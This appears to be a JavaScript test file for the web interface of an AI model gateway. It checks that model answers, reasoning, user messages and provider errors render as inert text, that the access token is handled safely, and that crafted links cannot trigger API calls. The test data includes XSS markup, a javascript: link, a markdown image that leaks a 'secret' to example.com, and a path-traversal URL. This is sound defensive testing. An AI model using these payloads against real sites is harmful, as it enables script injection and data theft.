// What models and providers say stays text, and the token stays private.

import assert from "node:assert/strict";
import { test } from "node:test";
import { CHAIN, fails, says } from "../support/stage.js";
import { shows, useBrowser } from "./visit.js";

const visit = useBrowser();
const MARKUP = '<img src="/planted" onerror="alert(1)"><script>alert(2)</script><b id="planted">bold</b>';

async function assertInert(page) {
  assert.equal(await page.locator("main :is(img, script, iframe, style, #planted, [onerror])").count(), 0);
}

test("markup in a message, a title, an answer and its reasoning stays text", async (t) => {
  const { stage, page, ui } = await visit(t);
  const links = "[run](javascript:alert(3)) [reset](/api/cooldowns/reset) ![chart](https://example.com/leak?secret)";
  await stage.behave(
    says(`${MARKUP}\n\nInline ${MARKUP}\n\n${links}\n\n\`\`\`${MARKUP}\ncode\n\`\`\``, { reasoning: MARKUP }),
  );
  await ui.send(MARKUP);
  await shows(ui.answers, `Inline ${MARKUP}`);
  await shows(ui.questions, MARKUP);
  await assertInert(page);
  const addresses = await ui.answers.locator(".markdown a").evaluateAll((all) => all.map(({ href }) => href));
  assert.deepEqual(addresses, ["https://example.com/leak?secret"]);
});

test("markup in a provider's error stays text on every tab", async (t) => {
  const { stage, page, ui } = await visit(t);
  await stage.behave(...CHAIN.map(() => fails(503, `Overloaded ${MARKUP}`)));
  await ui.send("Hello");
  await shows(ui.alert, MARKUP);
  await assertInert(page);
  await ui.alert.getByRole("link", { name: "Timeline" }).click();
  await shows(page.getByRole("list", { name: "Timeline" }), MARKUP);
  await assertInert(page);
  await ui.open("Models");
  await shows(ui.row(CHAIN[0]), MARKUP);
  await assertInert(page);
});

test("Markdown nested beyond reason still shows", async (t) => {
  const { stage, ui } = await visit(t);
  await stage.behave(says(`${">".repeat(15_000)} the end`));
  await ui.send("Hello");
  await shows(ui.answers, "the end");
});

test("the token leaves the address bar, is asked for when missing, and a wrong one is refused", async (t) => {
  const { stage, page, ui } = await visit(t);
  await ui.message.waitFor();
  assert.ok(!page.url().includes(stage.token));

  await ui.button("Forget the token").click();
  await page.reload();
  await page.getByLabel("Token").fill("not-the-token");
  await ui.button("Unlock").click();
  await shows(ui.alert, "not this gateway's token");
  await page.getByLabel("Token").fill(` ${stage.token}\u200b`);
  await ui.button("Unlock").click();
  await ui.message.waitFor();
});

test("a link cannot aim the page at another call", async (t) => {
  const { stage, page, ui } = await visit(t);
  await ui.message.waitFor();
  const paths = [];
  page.on("request", (request) => paths.push(new URL(request.url()).pathname));
  await page.goto(`${stage.url}/#/chat/nothing/../../cooldowns/reset`);
  await page.getByText("This session is gone").waitFor();
  assert.ok(!paths.some((path) => path.includes("cooldowns")));
});
